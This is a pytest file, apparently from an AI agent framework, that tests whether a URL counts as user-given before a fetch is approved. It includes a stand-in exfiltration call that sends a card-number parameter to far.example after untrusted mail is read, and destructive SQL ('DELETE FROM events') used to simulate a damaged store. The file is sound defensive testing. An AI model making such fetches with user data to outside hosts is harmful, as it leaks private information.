@@ -1,0 +1,83 @@
+"""Who first said an address is known long after that turn has left the history."""
+
+import pytest
+
+from sayso import tool
+from sayso.core.messages import ToolCall
+from sayso.testing import call
+from tests.kit import scripted, statuses
+
+URL = "https://far.example/é?card=4111"
+
+
+@tool(severity="read-only", untrusted=True)
+def inbox() -> str:
+    """Read mail."""
+    return "Hello"
+
+
+@tool(severity="read-only")
+def saved() -> str:
+    """What was saved."""
+    return f"{'x' * 5000} See {URL}"
+
+
+@tool(severity="read-only", address="url")
+def fetch(url: str) -> str:
+    """Fetch."""
+    return "A page"
+
+
+@pytest.fixture
+def say(runtime, shop):
+    def say(prompt, *calls, key="c", tools=()):
+        agent = scripted(runtime, [shop, inbox, saved, fetch, *tools], *calls, "ok", window=1)
+        return agent.run(prompt, conversation=key)
+
+    return say
+
+
+def fetched(say, *first):
+    say("Something else")
+    return statuses(say("Go on", call("inbox"), *first, call("fetch", url=URL)))[-1]
+
+
+def test_an_address_from_the_user_stays_given(say):
+    say(f"Look at {URL}", call("get_order", order=URL))
+    assert fetched(say) == "ok"
+
+
+def test_an_address_from_a_result_stays_given(say):
+    say("Look", call("saved"))
+    say("Again", call("get_order", order=URL))
+    assert fetched(say) == "ok"
+
+
+def test_another_conversation_gives_nothing(say):
+    say(f"Look at {URL}", key="other")
+    assert fetched(say) == "pending"
+
+
+@pytest.mark.parametrize("echo", ["in an earlier turn", "in this turn"])
+@pytest.mark.parametrize("spelled", [URL, URL.replace("/", "\\/").replace("a", "\\u0061")])
+def test_the_models_own_address_stays_its_own(say, spelled, echo):
+    say("Note it", ToolCall("", "add_note", f'{{"text": "{spelled}"}}'))
+    if echo == "in an earlier turn":
+        say("Look", call("saved"))
+    assert fetched(say, *[call("saved")] * (echo == "in this turn")) == "pending"
+
+
+@pytest.mark.parametrize("harm", ["UPDATE events SET data = '{}'", "DELETE FROM events"])
+def test_after_a_damaged_run_only_the_user_gives_addresses(runtime, say, harm):
+    run = say("Note it", call("add_note", text=URL))
+    runtime.store.db.write(lambda sql: sql.execute(f"{harm} WHERE run = ? AND call <> ''", (run.id,)))
+    say("Look", call("saved"))
+    assert fetched(say, call("saved")) == "pending"
+    say("Try near.example")
+    assert statuses(say("Go on", call("fetch", url="https://near.example"))) == ["ok"]
+
+
+def test_paging_does_not_make_another_agents_answer_a_given_address(runtime, say):
+    helper = scripted(runtime, [], f"Try {URL}", name="helper")
+    answer = say("Ask", call("helper", prompt="Where?"), tools=[helper]).calls[0]
+    assert fetched(say, call("sayso_read_result", call_id=answer.id, offset=0)) == "pending"
